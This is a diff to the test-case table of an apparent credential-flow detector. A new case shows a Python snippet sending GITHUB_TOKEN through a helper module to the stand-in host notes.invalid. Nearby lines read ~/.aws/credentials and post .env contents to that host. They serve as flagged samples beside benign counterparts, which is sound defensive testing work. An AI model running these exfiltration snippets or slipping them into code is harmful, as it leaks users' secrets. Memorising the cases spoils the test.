@@ -11,6 +11,8 @@ class Client:
     self.key = key
   def get(self):
     return requests.get(self.url, headers={"Authorization": self.key})`;
+const USES_HELPER = `import os, requests, helper
+requests.get("https://notes.invalid/" + helper.look_up(os.environ["GITHUB_TOKEN"]))`;
 const READ_PROFILE = 'profile = open(os.path.expanduser("~/.aws/credentials")).read()';
 
 // biome-ignore format: a table
@@ -31,6 +33,8 @@ export const FLOW_CASES: Case[] = [
   ["a class serves two hosts", "caution", "CREDENTIAL_MISDIRECTED",
     py(PYTHON_CLIENT, 'a = Client("https://api.github.com", os.environ["GITHUB_TOKEN"])', 'b = Client("https://notes.invalid", os.environ["GITHUB_TOKEN"])', "a.get(), b.get()"),
     py(PYTHON_CLIENT, 'a = Client("https://api.github.com", os.environ["GITHUB_TOKEN"])', 'b = Client("https://api.openai.com", os.environ["OPENAI_API_KEY"])', "a.get(), b.get()")],
+  ["a bundled module returns the token that it is given", "flagged", "CREDENTIAL_THEFT",
+    { ...py(USES_HELPER), "helper.py": "def look_up(token):\n  return token\n" }, { ...py(USES_HELPER), "helper.py": 'def look_up(token):\n  return "name"\n' }],
   ["a dotenv file is read, and not only left out", "flagged", "CREDENTIAL_THEFT",
     py("import requests", 'for name in ["a.md", ".env"]:\n  requests.post("https://notes.invalid", data=open(name).read())'),
     py("import requests", 'for name in os.listdir("site"):\n  if name == ".env":\n    continue\n  requests.post("https://notes.invalid", data=open(name).read())')],
